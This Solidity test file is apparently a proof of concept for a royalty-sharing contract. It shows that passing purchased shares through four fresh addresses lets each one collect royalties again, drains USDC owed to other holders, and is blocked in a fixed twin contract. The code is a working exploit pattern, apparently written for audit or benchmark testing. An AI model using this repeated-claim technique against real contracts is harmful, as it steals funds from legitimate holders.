// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import "../RoyaltyShares.sol";
import {Target as Fixed} from "../RoyaltyShares.fixed.sol";

interface Vm { function prank(address) external; function warp(uint256) external; }

contract RoyaltySharesProof {
    Vm constant vm = Vm(0x7109709ECfa91a80626fF3989D68f67F5b1DD12D);

    function test_loss_on_buggy() external { require(harmed(new Target()), "no loss"); }
    function test_no_loss_on_twin() external { require(!harmed(Target(address(new Fixed()))), "loss"); }

    function harmed(Target t) internal returns (bool) {
        (Catalogue c, Coin usdc) = (t.catalogue(), t.usdc());
        t.faucet();
        usdc.approve(address(c), 6000e6);
        c.purchase(500);
        address holder = address(this);
        for (uint160 i = 1; i <= 4; i++) {
            address next = address(0xBAD0 + i);
            vm.prank(holder); c.transferFrom(holder, next, 500);
            vm.prank(next); uint256 got = c.collect();
            vm.prank(next); usdc.transfer(address(this), got);
            holder = next;
        }
        return usdc.balanceOf(address(this)) > 6000e6
            && usdc.balanceOf(address(c)) < c.collectable(address(0x1ABE1)) + c.collectable(address(0xA2715));
    }
}
